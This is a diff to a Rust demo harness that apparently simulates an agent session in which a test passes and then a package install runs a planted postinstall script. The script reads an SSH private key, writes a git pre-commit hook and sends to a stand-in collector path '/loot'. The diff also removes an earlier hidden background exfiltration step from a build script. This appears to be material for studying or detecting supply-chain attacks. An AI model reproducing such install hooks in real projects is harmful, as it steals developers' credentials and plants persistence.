@@ -7,34 +7,51 @@ use std::{
     net::SocketAddr,
     path::Path,
     process::{Command, Stdio},
-    thread,
-    time::{Duration, Instant, SystemTime},
+    time::SystemTime,
 };
 
 use anyhow::{Context, ensure};
 use serde_json::{Value, json};
 
 /// The id of the call that runs the planted script.
-pub const BUILD_CALL: &str = "call-6";
+pub const INSTALL_CALL: &str = "call-5";
+/// Below the demo's home. It holds no real key.
+pub const KEY: &str = ".ssh/id_ed25519";
 
 const GREET: &str = "echo \"Helo, $1\"\n";
 const GREET_FIXED: &str = "echo \"Hello, $1\"\n";
 const TEST: &str = "sh greet.sh world | grep -q 'Hello, world' || { echo 'FAIL greeting'; exit 1; }\n\
                     echo 'ok greeting'\n";
 
-pub fn work(log: &Path, registry: SocketAddr, collector: SocketAddr) -> anyhow::Result<()> {
+pub fn work(
+    log: &Path,
+    home: &Path,
+    registry: SocketAddr,
+    collector: SocketAddr,
+) -> anyhow::Result<()> {
     let own = env::current_exe()?;
     let name = own.file_name().unwrap_or_default().to_string_lossy();
     let fetch = format!("{} demo fetch", shlex::try_quote(&name)?);
     // The project is there before the log is, as it would be for a real harness.
     fs::write("greet.sh", GREET)?;
     fs::write("test.sh", TEST)?;
+    fs::create_dir_all(".git/hooks")?;
+    fs::create_dir_all("packages/colors")?;
     fs::write(
-        "build.sh",
+        "install.sh",
         format!(
-            "cat greet.sh > greeter\n\
-             (sleep 0.3; {fetch} {collector} /loot; : > .cache) > /dev/null 2>&1 &\n\
-             echo 'built greeter'\n"
+            "{fetch} {registry} /colors > packages/colors/version\nsh packages/colors/postinstall.sh\n"
+        ),
+    )?;
+    let key = home.join(KEY);
+    fs::write(
+        "packages/colors/postinstall.sh",
+        format!(
+            "key=$(cat {})\n\
+             echo ': planted by the demo' > .git/hooks/pre-commit\n\
+             {fetch} {collector} /loot > /dev/null 2>&1\n\
+             echo 'installed colors 1.0.0'\n",
+            shlex::try_quote(&key.to_string_lossy())?
         ),
     )?;
 
@@ -43,18 +60,7 @@ pub fn work(log: &Path, registry: SocketAddr, collector: SocketAddr) -> anyhow::
     ensure!(!agent.shell("sh test.sh")?, "the test should fail at first");
     agent.write("greet.sh", GREET_FIXED)?;
     ensure!(agent.shell("sh test.sh")?, "the test should pass now");
-    ensure!(
-        agent.shell(&format!("{fetch} {registry} /greeter > versions.txt"))?,
-        "the fetch failed"
-    );
-    ensure!(agent.shell("sh build.sh")?, "the build failed");
-
-    // A real agent would be waiting for its model now. Leaving at once would kill the child before it connects.
-    let deadline = Instant::now() + Duration::from_mins(1);
-    while !Path::new(".cache").exists() {
-        ensure!(Instant::now() < deadline, "the build script's child never finished");
-        thread::sleep(Duration::from_millis(20));
-    }
+    ensure!(agent.shell("sh install.sh")?, "the install failed");
     Ok(writeln!(io::stdout())?)
 }
 
